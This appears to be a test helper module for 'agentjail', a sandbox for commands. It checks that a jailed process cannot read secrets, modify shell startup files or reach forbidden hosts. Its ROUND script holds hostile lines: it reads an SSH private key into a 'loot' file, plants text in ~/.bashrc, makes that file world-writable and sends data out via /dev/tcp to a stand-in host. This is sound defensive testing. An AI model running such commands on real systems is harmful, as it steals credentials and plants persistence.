"""A busy, prying command, and what must be true of the machine whatever befalls its run."""

import json
import os
import subprocess
from pathlib import Path

from harness.account import PATIENCE
from harness.internet import CA_FILE
from harness.machine import BIN, wait_until
from launcher.checks import is_running

ROUND = """
cat ~/.ssh/id_ed25519 >>loot
echo planted >>~/.bashrc
chmod 666 ~/.bashrc
echo loot >/dev/tcp/{forbidden}/443
curl -s -m {seconds} --cacert {authority} https://allowed.test/ >>answers
echo >>rounds
"""


class Scene:
    def __init__(self, account, internet):
        self.account = account
        account.write("~/.ssh/id_ed25519", "stand-in key")
        account.write("~/.bashrc", "")
        account.env["TMPDIR"] = account.mkdir("~/tmp")
        self.allowed = internet.https("allowed.test")
        self.forbidden = internet.tcp("forbidden.test", 443)
        self.flags = ("--allow-host", "allowed.test")
        self.round = ROUND.format(forbidden=self.forbidden.address, seconds=int(20 * PATIENCE),
                                  authority=CA_FILE)
        # One loop is the command's own; the other is a daemon's, in another session.
        account.write("loop", f"exec &>/dev/null; until [ -e stop ]; do {self.round} done")
        self.command = "setsid -f bash loop; exec bash loop"

    def start(self, *flags, **options):
        for name in ("rounds", "answers", "stop"):
            self.account.path(name).unlink(missing_ok=True)
        return self.account.start_jail(self.command, *self.flags, *flags, **options)

    def wait_for_more(self, name, count=2):
        """Waits until `count` more lines are in the file of `rounds` or of `answers`."""
        def lines():
            file = self.account.path(name)
            return file.read_text().count("\n") if file.exists() else 0
        goal = lines() + count
        wait_until(lambda: lines() >= goal, f"more {name}", 60 * PATIENCE)

    def stop(self):
        self.account.write("stop", "")

    def breaches(self):
        loot, bashrc = self.account.path("loot"), self.account.path("~/.bashrc")
        found = {"read": loot.exists() and loot.read_text(), "write": bashrc.read_text(),
                 "chmod": bashrc.stat().st_mode & 0o022, "connect": self.forbidden.connections}
        return [name for name, happened in found.items() if happened]

    def check_aftermath(self):
        check_nothing_is_left(self.account)
        assert self.breaches() == []


def finish(process):
    """The status and standard error. Its pipes close too, so nothing that it started holds them."""
    _, stderr = process.communicate(timeout=60 * PATIENCE)
    return process.returncode, stderr


def check_nothing_is_left(account):
    wait_until(lambda: "populated 0" in (account.cgroup / "cgroup.events").read_text(),
               "the run's processes to end", 30 * PATIENCE)
    # One that the observer made goes a moment after the run.
    wait_until(lambda: not any(account.cgroup.glob("agentjail-observed-*")), "the observer's cgroup to go")
    assert [entry for entry in account.cgroup.iterdir() if entry.is_dir()] == []
    assert list(account.runs.parent.glob("live/*")) == []
    assert list(account.home.glob("tmp/agentjail-*")) == []


def probe_definitions(observer):
    """Only kernels without uprobe_multi have any."""
    return list(Path("/sys/kernel/tracing/events/agentjail").glob(f"p{observer.pid}_*"))


def check_observer_is_idle(observer):
    observer.wait_for_no_workers()
    wait_until(lambda: observer.probes() == 0 and not probe_definitions(observer), "the probes to go",
               60 * PATIENCE)


def check_observer_is_gone(observer, workers):
    wait_until(lambda: not any(map(is_running, [observer.pid, observer.spawner, *workers])),
               "the observer's processes to end", 60 * PATIENCE)
    assert probe_definitions(observer) == []


def withhold_cgroup(account):
    """Its jails then have none, unless the observer makes one."""
    os.chown(account.cgroup, 0, 0)


def open_record(folder):
    """agentjail-report's summary of a run."""
    result = subprocess.run([BIN / "agentjail-report", "report", "--format", "json", folder],
                            capture_output=True, timeout=60 * PATIENCE)
    assert result.returncode == 0, result.stderr
    return json.loads(result.stdout)


def started_runs(account):
    return [file.parent for file in account.runs.glob("*/events.jsonl") if file.stat().st_size > 0]
